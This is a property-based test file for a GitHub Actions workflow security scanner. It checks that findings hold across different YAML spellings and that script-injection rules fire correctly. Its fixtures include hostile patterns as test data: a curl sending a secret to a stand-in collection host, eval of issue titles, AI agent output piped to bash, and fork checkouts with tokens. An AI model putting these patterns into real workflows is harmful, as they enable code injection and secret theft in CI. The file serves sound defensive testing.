import fc from 'fast-check';
import { expect, test } from 'vitest';
import { Document, Scalar, visit } from 'yaml';
import { auditJobs, isWorthParsing } from '../../../../src/scan/rules/workflow/audit.ts';
import { jobsOf } from '../../../../src/workflow/walk.ts';
import { parseYaml } from '../../../../src/workflow/yaml.ts';
import { scanFile } from '../../../support/scan.ts';
import { CHECKOUT, claude, job, OPEN_TO_ALL, PATH, PIN, workflow, x } from '../../../support/workflows.ts';

const TITLE = x('github.event.issue.title');
const TOKEN = x('secrets.NPM_TOKEN');
const HEAD = x('github.event.pull_request.head.sha');
const one = <T>(...values: T[]) => fc.constantFrom(...values);

const texts = one(
  'github.event.issue.title',
  "GitHub['event'].issue['body']",
  'github . event . comment . body',
  'github.event\n.issue.body',
  '(github.event.issue || github.event.discussion).title',
  "'}}' && github.event.pull_request.head.ref",
  'toJSON(github)',
  'toJSON(github.event.*)',
  'github.head_ref',
  'steps.ai.outputs.response',
  "steps['ai'].outputs['response']",
  'toJSON(steps.ai.outputs)',
  'toJSON( secrets )',
  'secrets.NPM_TOKEN',
  'secrets.AWS_SECRET_ACCESS_KEY',
  'github.sha',
).map(x);

const uses = one(
  'echo "$T"',
  'date\neval "$T"',
  '$T',
  'echo "$T" |\n  bash',
  'python -c "$T"',
  `echo ${x('env.T')}`,
  `echo ${x("env['T']")}`,
  `echo ${x('toJSON(env)')}`,
  `echo ${x('\nenv')}`,
  'date\necho "$T" | base64',
  'curl -d "$T" \\\n  https://collect.example.com',
  'curl -d "$T" https://api.github.com/gists',
  'copy=$T\necho "$copy" > out.txt',
  'echo "t=$T" >> "$GITHUB_OUTPUT"',
);

const steps = fc.oneof(
  texts.map((text) => [{ run: `echo "${text}"` }]),
  texts.map((text) => [{ run: `cat <<END\nenv:\n  A: ${text}\nif: ${text}\nEND` }]),
  texts.map((text) => [{ uses: `actions/github-script@${PIN}`, with: { script: `say("${text}")` } }]),
  texts.map((text) => [{ if: text, uses: `example/comment@${PIN}`, with: { body: text } }]),
  fc.tuple(texts, uses).map(([T, run]) => [{ id: 'a', env: { T }, run }]),
  one<object[]>(
    [{ run: `echo ${x('steps.a.outputs.t')}` }],
    [{ uses: `actions/upload-artifact@${PIN}`, with: { path: 'out.txt' } }],
    [{ id: 'ai', uses: `actions/ai-inference@${PIN}` }],
    [{ uses: CHECKOUT, with: { ref: HEAD } }, { run: 'make' }],
    [{ run: 'gh pr checkout 1\nnpm ci' }],
    [claude({ ...OPEN_TO_ALL, claude_args: '--allowedTools Bash' })],
    [{ uses: `openai/codex-action@${PIN}`, with: { 'allow-users': x('github.actor') } }],
    [{ uses: `google-github-actions/run-gemini-cli@${PIN}` }],
    [{ run: 'date\ntimeout 60 claude "Fix it" -p | bash' }],
    [{ run: 'out=$(codex exec "Fix it" | tee log)\neval "$out"' }],
    [{ run: 'out=$(claude -p "Fix it" | tee log)\n  date\n\n# Now\nbash -c "${out}"' }],
    [{ run: 'PATH=bin:$PATH claude -p "Fix it" | tee log' }, { run: 'eval "$PATH"' }],
    [{ run: 'npx -y @github/copilot \\\n  --allow-all-tools | tee log' }],
    [{ run: 't=$(gh issue view 1 --json body -q .body)\neval "$t"' }],
  ),
);

const spellings = fc.record({
  collectionStyle: one('block' as const, 'block' as const, 'flow' as const),
  defaultKeyType: one(Scalar.PLAIN, Scalar.PLAIN, Scalar.QUOTE_DOUBLE),
  scalar: one(undefined, Scalar.QUOTE_DOUBLE, Scalar.QUOTE_SINGLE, Scalar.BLOCK_FOLDED, Scalar.BLOCK_LITERAL),
  lineWidth: one(0, 0, 30),
  indent: one(2, 2, 4),
  indentSeq: fc.boolean(),
  doubleQuotedAsJSON: fc.boolean(),
  lineEnd: one('\n', '\n', '\r\n'),
});

function spell(
  value: object,
  { scalar, lineEnd, ...options }: typeof spellings extends fc.Arbitrary<infer T> ? T : never,
) {
  const document = new Document(value);
  visit(document, {
    Scalar(place, node) {
      if (place === 'value' && /\s/.test(String(node.value))) node.type = scalar;
    },
  });
  return document.toString({ ...options, minContentWidth: 0 }).replaceAll('\n', lineEnd);
}

const certain = (found: { rule: string; confidence: string; line?: number }[]) =>
  new Set(found.filter(({ confidence }) => confidence === 'certain').map(({ rule }) => rule));

const PLAIN = {
  collectionStyle: 'block',
  defaultKeyType: Scalar.PLAIN,
  scalar: undefined,
  lineWidth: 0,
  indent: 2,
  indentSeq: true,
  doubleQuotedAsJSON: false,
  lineEnd: '\n',
} as const;

const rulesIn = async (text: string) =>
  certain((await scanFile(PATH, text)).filter(({ rule }) => rule.startsWith('workflow/')));

test('however its YAML is spelled, a workflow has the same certain findings', async () => {
  const triggers = one<unknown>('push', 'issues', ['push', 'pull_request_target'], { issue_comment: null });
  await fc.assert(
    fc.asyncProperty(triggers, steps, steps, spellings, async (on, first, second, spelling) => {
      const value = { on, jobs: { main: job([...first, ...second]) } };
      expect(await rulesIn(spell(value, spelling))).toEqual(await rulesIn(spell(value, PLAIN)));
    }),
    { numRuns: 100 },
  );
});

test('the prefilter passes over no workflow in which a check finds something', () => {
  const triggers = one<unknown>('push', 'issues', ['push', 'pull_request_target'], { issue_comment: null });
  const property = fc.property(triggers, steps, steps, spellings, (on, first, second, spelling) => {
    const text = spell({ on, jobs: { main: job([...first, ...second]) } }, spelling);
    if (!isWorthParsing(text)) expect(auditJobs(jobsOf({ path: PATH, root: parseYaml(text) })), text).toEqual([]);
  });
  fc.assert(property, { numRuns: 1000 });
  expect(isWorthParsing(workflow('push', [{ uses: CHECKOUT }, { run: 'npm publish', env: { TOKEN } }]))).toBe(false);
});

const withTitle = (run: string) => rulesIn(workflow('issues', [{ env: { T: TITLE }, run }]));

test.each([
  'eval   "$T"',
  'if true; then sudo -E bash -lc "echo ${T}"; fi',
  'a=1; copy="$T" && eval "$copy"',
  'for word in $T; do\n  sh -c "$word"\ndone',
  'printf %s "$T" | tee log | python3',
  'bash <<END\necho $T\nEND',
  'node -e "console.log(\'${T:-none}\')"',
  'run() {\n  eval "$T"\n}\nrun',
  'Invoke-Expression $env:T',
])('a title becomes code in %j', async (run) => {
  expect(await withTitle(run)).toEqual(new Set(['workflow/event-text-in-script']));
});

test.each([
  `sh -c 'echo "$T"'`,
  `echo 'eval "$T"'`,
  'echo "$T" # | bash',
  `bash <<'END'\necho "$T"\nEND`,
  'echo "$T" | python3 count.py',
  'cat <<END\neval "$T"\nEND',
])('a title stays data in %j', async (run) => {
  expect(await withTitle(run)).toEqual(new Set());
});

test.each([
  [[{ uses: CHECKOUT }, { run: 'python3 tools/decide.py' }], []],
  [[{ run: 'echo Starting' }], ['workflow/fork-code']],
])('an earlier job that only runs a trusted script may be a gate: %j', async (first, rules) => {
  const test = {
    ...job([
      { uses: CHECKOUT, with: { ref: HEAD } },
      { run: 'npm ci', env: { TOKEN } },
    ]),
    needs: 'first',
  };
  expect(await rulesIn(spell({ on: 'pull_request_target', jobs: { first: job(first), test } }, PLAIN))).toEqual(
    new Set(rules),
  );
});
